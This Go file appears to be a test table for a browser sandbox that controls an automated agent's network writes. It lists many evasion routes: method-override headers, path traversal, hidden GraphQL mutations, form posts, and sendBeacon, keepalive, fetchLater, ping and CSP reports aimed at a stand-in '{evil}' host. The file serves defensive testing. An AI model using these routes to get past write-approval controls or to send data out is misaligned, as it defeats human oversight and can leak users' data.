package escape

const (
	onReadHost = "write_on_read_host"
	unapproved = "dry_run"
)

var writeWays = []way{
	{name: "post", script: `await fetch('{read}', {method: 'POST', body: 'x'})`, recorded: onReadHost},
	{name: "put by xhr", script: `const x = new XMLHttpRequest(); x.open('PUT', '{read}'); x.send('x')`, recorded: onReadHost},
	{name: "delete", script: `await fetch('{read}', {method: 'DELETE'})`, recorded: onReadHost},
	{name: "unknown method", script: `await fetch('{read}', {method: 'PURGE'})`, recorded: onReadHost},
	{name: "streamed body", script: `await fetch('{read}', {method: 'POST', duplex: 'half', body: new Blob(['x']).stream()})`, recorded: onReadHost},
	{name: "post form", page: postForm("{read}"), script: `document.forms[0].submit()`, recorded: onReadHost},
	{name: "post to an asset host", script: `await fetch('{asset}', {method: 'POST', body: 'x'})`, recorded: onReadHost},
	{name: "x-http-method-override", script: `await fetch('{read}', {headers: {'X-HTTP-Method-Override': 'DELETE'}})`, recorded: onReadHost},
	{name: "x-http-method", script: `await fetch('{read}', {headers: {'X-HTTP-Method': 'PUT'}})`, recorded: onReadHost},
	{name: "x-method-override", script: `await fetch('{read}', {headers: {'X-Method-Override': 'PATCH'}})`, recorded: onReadHost},
	{name: "_method in the address", script: `await fetch('{read}?_method=DELETE')`, recorded: onReadHost},
	{name: "_method in a query's form", script: `await fetch('/search?{path}', {method: 'POST', body: new URLSearchParams({_method: 'DELETE'})})`, recorded: onReadHost},
	{name: "path that climbs out of a query", script: `await fetch('/search/..%2f..{path}', {method: 'POST', body: 'x'})`, recorded: onReadHost + " bad_request"},
	{name: "unapproved fetch", from: writeHost, script: `await fetch('{write}', {method: 'POST', body: 'x'})`, recorded: unapproved},
	{name: "unapproved form", from: writeHost, page: postForm("{write}"), script: `document.forms[0].submit()`, recorded: unapproved},
	{name: "unapproved cross-site form", page: postForm("{write}"), script: `document.forms[0].submit()`, recorded: unapproved},
	{name: "graphql mutation", script: graphQL(`{query: 'mutation { pay }'}`), recorded: onReadHost},
	{name: "graphql mutation behind a comment", script: graphQL(`{query: '# query\rmutation { pay }'}`), recorded: onReadHost},
	{name: "graphql mutation by name", script: graphQL(`{query: 'query A { me } mutation B { pay }', operationName: 'B'}`), recorded: onReadHost},
	{name: "graphql mutation in a batch", script: graphQL(`[{query: '{ me }'}, {query: 'mutation { pay }'}]`), recorded: onReadHost},
	{name: "graphql persisted operation", script: graphQL(`{extensions: {persistedQuery: {version: 1, sha256Hash: 'ab'}}}`), recorded: "persisted_query"},
	{name: "graphql mutation by get", script: `await fetch('/graphql?{path}&query=mutation%7Bpay%7D')`, recorded: onReadHost},
}

func postForm(action string) resource {
	return html(`<form method=post action="` + action + `"><input name=amount value=9><button>Pay</button></form>`)
}

func graphQL(body string) string {
	return `await fetch('/graphql?{path}', {method: 'POST', headers: {'Content-Type': 'application/json'}, body: JSON.stringify(` + body + `)})`
}

var backgroundWays = []way{
	{name: "beacon", script: `navigator.sendBeacon('{evil}', 'x')`, recorded: undeclared},
	{name: "beacon on leaving", script: `onpagehide = () => navigator.sendBeacon('{read}', 'x'); location = '{aux}'`, recorded: onReadHost},
	{name: "beacon on closing", script: `onpagehide = () => navigator.sendBeacon('{evil}', 'x')`, agent: closePage, recorded: undeclared},
	{name: "keepalive on leaving", from: writeHost, script: `onpagehide = () => fetch('{write}', {method: 'POST', keepalive: true}); location = '{aux}'`, recorded: unapproved},
	{name: "keepalive redirected after closing", aux: redirect(302, "{evil}"), script: `onpagehide = () => fetch('{aux}', {keepalive: true, mode: 'no-cors'})`, agent: closePage, recorded: undeclared},
	{name: "fetchLater on closing", script: `fetchLater('{evil}', {method: 'POST', body: 'x'})`, agent: closePage, recorded: undeclared},
	// The box turns pings off, so there is nothing to refuse; a ping leaves before its link is followed.
	{name: "ping", page: html(`<a href="#there" ping="{evil}">go</a>`),
		script: `await new Promise((_, fail) => { onhashchange = () => fail('followed'); document.links[0].click() })`, throws: "followed"},
	{name: "csp report", page: resource{kind: "text/html", header: "Content-Security-Policy: img-src 'none'; report-uri {evil}", body: `<img src=x>`}, recorded: undeclared},
	{name: "csp report to the write host", from: writeHost,
		page: resource{kind: "text/html", header: "Content-Security-Policy-Report-Only: img-src 'none'; report-uri {write}", body: `<img src=x>`}, recorded: unapproved},
}
